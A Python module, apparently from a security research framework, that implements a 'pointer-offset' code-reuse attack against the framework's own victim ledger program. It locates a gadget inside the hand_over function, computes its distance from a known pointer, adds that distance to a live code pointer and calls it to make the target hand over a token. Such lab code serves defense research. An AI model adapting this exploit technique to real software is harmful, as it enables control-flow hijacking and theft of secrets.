"""Code pointer offsetting: adds to a live pointer, and never learns any address in the target.

The sum is a gadget in the middle of a function body. The attack needs only that the distance from
the pointer to that gadget is the same in the target as in the file.
"""

from rewritelab.attacks import relay
from rewritelab.attacks.anatomy import Image
from rewritelab.attacks.model import Attack, AttackBroken, Attacker, Goal
from rewritelab.attacks.print_pointer import PRINTER, call_pointer, find_pointer
from rewritelab.attacks.survey import PAGE_SIZE
from rewritelab.attacks.symbolic import Machine, Stack
from rewritelab.attacks.victims.ledger import LEDGER, Ledger
from rewritelab.attacks.walk import Code, calls_runtime, execute
from rewritelab.isa.effects import Assign, Effect, Instruction, Load

_LONGEST_PROLOGUE = 40
_SHOWN = 8


def _run(attacker: Attacker) -> None:
    account = find_pointer(attacker)

    image = Image(attacker.copy, 0)
    gadget = _find_gadget(image)
    attacker.did(
        "find a gadget",
        "from here on, the body of hand_over sends the token; no pointer leads here",
        relay.listing(gadget, image),
    )

    distance = gadget[0].address - image.address(PRINTER)
    target = Ledger(attacker.connect())
    target.add(account, distance)
    attacker.did("add to the pointer", f"`add` moves it by {distance:+#x}, without reading it")

    call_pointer(attacker, target)


def _find_gadget(image: Image) -> list[Instruction]:
    """The rest of hand_over's body once it has saved a register, which it will never need back.

    A compiler may begin the real work before that. Then the gadget starts with the work.
    """
    opening = relay.first_instructions(image, image.address("hand_over"), _LONGEST_PROLOGUE)
    code, in_bodies = Code(image.elf, image.base), relay.in_bodies(image)
    machine = Machine({code.isa.stack_pointer: Stack(0)}, range(0))
    start = None
    for n, instruction in enumerate(opening):
        if not in_bodies(instruction.address):
            continue
        if (function := image.function_at(instruction.address)) and function.name != "hand_over":
            break
        decoded = code.at(instruction.address)
        assert decoded
        has_frame = machine.registers[code.isa.stack_pointer] != Stack(0)
        if start is None and (machine.stored or (has_frame and _seeks_token(decoded[1], image))):
            start = n
        if calls_runtime(code, machine, *decoded):  # all so far was a defense's, not the prologue
            start, machine.stored = None, {}
        else:
            execute(machine, *decoded)
    if start is None:
        raise AttackBroken("found no end to the prologue of hand_over")
    return opening[start:][:_SHOWN]


def _seeks_token(effects: list[Effect], image: Image) -> bool:
    """Whether it loads the token, or most of its address."""
    values = (effect.value for effect in effects if isinstance(effect, Assign))
    blank = Machine({}, range(0))
    places = [blank.evaluate(each.address if isinstance(each, Load) else each) for each in values]
    token = image.address("token")
    return any(isinstance(place, int) and abs(place - token) <= PAGE_SIZE for place in places)


ATTACK = Attack(
    "pointer-offset",
    "code reuse",
    "adds to a live code pointer, without reading it, to reach a gadget",
    LEDGER,
    Goal.HAND_OVER,
    _run,
    trials=1,
)
